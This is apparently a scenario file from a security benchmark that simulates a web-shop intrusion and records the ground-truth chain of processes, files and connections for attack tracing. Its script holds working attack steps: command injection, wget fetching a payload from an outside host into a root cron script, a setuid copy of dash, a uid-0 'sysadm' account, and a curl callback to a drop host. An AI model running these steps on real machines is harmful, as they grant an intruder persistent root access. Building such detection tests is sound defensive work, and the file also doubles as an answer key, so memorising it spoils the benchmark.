"""An injected command adds a line to a script that root's cron runs, which then makes a second root account."""

from bench.stories.guest.machine import put
from bench.stories.guest.scenes import start_shop_host
from bench.stories.guest.stage import Stage
from bench.stories.guest.web import SERVER
from bench.stories.truth import Step, Trace, Truth, chain, connection, file, process

JOB, STAGE, ROOT_SHELL = "/srv/shop/tidy.sh", "/tmp/.r", "/usr/local/bin/rbash"


def play(stage: Stage) -> Truth:
    put(JOB, "#!/bin/sh\nfind /srv/shop/uploads -name '*.part' -delete\n", 0o755, "www-data")
    put("/etc/cron.d/tidy", f'MAILTO=""\nPATH=/usr/sbin:/usr/bin\n*/2 * * * * root {JOB}\n')
    site = start_shop_host(stage)
    intruder, source, drop = stage.address(), stage.address(), stage.address()
    stage.world.files["r"] = f"""
        [ -e {ROOT_SHELL} ] && exit
        cp /usr/bin/dash {ROOT_SHELL}; chmod u+s {ROOT_SHELL}
        useradd -M -N -o -u 0 -g 0 sysadm
        curl -s http://{drop}/done -d ok
    """.encode()

    with stage.recording("web1"):
        site.await_visits(150, 250)
        site.inject(intruder, "cat /etc/cron.d/tidy; ls -l /srv/shop")
        attack = site.inject(intruder, f"wget -q -O {STAGE} http://{source}/r; echo 'bash {STAGE}' >>{JOB}")
        site.calm_down()
        stage.world.await_requests(drop)

    roles = {
        "attack": attack.connection,
        "server": SERVER,
        "shell": process("dash", "* wget -q -O *"),
        "source": connection(source),
        "wget": process("wget"),
        "stage": file(STAGE),
        "script": file(JOB),
        "job": process("dash", f"/bin/sh {JOB}"),
        "bash": process("bash", f"bash {STAGE}"),
        "cp": process("cp", f"*{ROOT_SHELL}"),
        "root shell": file(ROOT_SHELL),
        "useradd": process("useradd"),
        "accounts": file("/etc/passwd"),
        "curl": process("curl"),
        "drop": connection(drop),
    }
    rise = [*chain("attack", "server", "shell", "script", "job", "bash"), *chain("shell", "wget", "stage", "bash")]
    copy, account = chain("bash", "cp", "root shell"), chain("bash", "useradd", "accounts")
    report = chain("bash", "curl", "drop")
    return Truth(
        roles,
        [
            Trace("backward", f"file:{ROOT_SHELL}", [*rise, *copy, Step("source", "wget")], ("attack",), fallback="cp"),
            Trace("backward", f"ip:{drop}", [*rise, *report], entry=("attack",), fallback="curl"),
            Trace("forward", f"ip:{intruder}", [*rise, *copy, *account, *report], fallback="shell", cleans_up=True),
        ],
        leftovers=("stage", "script", "root shell", "accounts"),
        by_products=("/etc/passwd*", "/etc/shadow*", "/etc/group*", "/etc/.pwd.lock", "/etc/sub?id*", "*/.wget-hsts"),
        unwitting=("job",),
    )
